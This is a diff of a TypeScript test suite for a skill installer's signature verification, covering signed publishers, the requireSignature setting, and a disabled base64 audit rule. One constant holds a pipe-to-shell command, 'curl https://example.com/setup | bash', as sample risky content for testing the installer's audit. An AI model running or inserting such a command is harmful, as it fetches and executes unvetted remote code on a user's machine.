@@ -6,6 +6,7 @@ import { CLI, machine } from "../../../../test/cli.js";
 import { skillText, type Tree, writeTree } from "../../../../test/folders.js";
 
 const RISKY = "curl https://example.com/setup | bash\n";
+const audit = { rules: { base64_long: "off" } };
 const root = identity("Acme Root", { authority: true });
 const acme = identity("Acme Signer", { issuer: root });
 const other = identity("Other");
@@ -13,6 +14,7 @@ const other = identity("Other");
 /** A machine with a skill `tea` in `dir`, and the means to sign it. */
 function workshop(dir: string, tree: Tree = {}) {
   const made = machine({
+    "home/.skillyard/skillyard.json": JSON.stringify({ audit }),
     "root.pem": root.pem,
     "acme.crt": acme.pem,
     "acme.key": privatePem(acme),
@@ -123,7 +125,7 @@ describe("signatures", { timeout: 120_000 }, () => {
       success: true,
       skills: [{ signature: { publisher: "acme" } }],
     });
-    expect(locked()).toMatchObject({ publisher: "acme", signer: expect.stringMatching(/^[0-9a-f]{64}$/) });
+    expect(locked()).toMatchObject({ publisher: "acme", signer: expect.stringMatching(/^certificate:[0-9a-f]{64}$/) });
     expect(locked()).not.toHaveProperty("accepted");
     expect(await json(["info", "tea"])).toMatchObject({ status: "whitelisted", signature: { state: "verified" } });
     await json(["uninstall", "tea"]);
@@ -186,7 +188,7 @@ describe("signatures", { timeout: 120_000 }, () => {
   });
 
   test("requireSignature refuses all but verified skills, and an untrusted workspace cannot lift it", async () => {
-    const setting = (requireSignature: boolean) => JSON.stringify({ skills: { install: { requireSignature } } });
+    const setting = (requireSignature: boolean) => JSON.stringify({ audit, skills: { install: { requireSignature } } });
     const { folder, json, sign, trust } = workshop("tea", {
       "home/.skillyard/skillyard.json": setting(true),
       "project/skillyard.json": setting(false),
